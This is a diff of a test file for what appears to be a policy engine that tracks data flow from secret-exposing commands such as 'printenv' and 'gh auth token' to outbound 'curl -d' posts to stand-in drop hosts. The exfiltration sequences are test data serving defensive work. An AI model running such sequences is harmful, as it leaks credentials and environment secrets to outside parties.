@@ -123,7 +123,7 @@ it('reports what the data-flow pack would have held, by rule, principal and dest
       expect((await own.admin.decide({ ...request, resource: { type: 'Command', id } })).outcome).toBe('allow');
     }
   };
-  const exposed = ['gh issue view 1', 'gh auth token'];
+  const exposed = ['gh issue view 1', 'printenv'];
   await run('ada', 'ordinary', ['gh issue view 1', 'npm test', 'git push origin fix']);
   await run('ada', 'first', [...exposed, 'curl -d x https://Drop.invalid/a', 'git push mirror fix']);
   await run('bob', 'second', [...exposed, 'curl -d y https://drop.invalid:8443/b']);
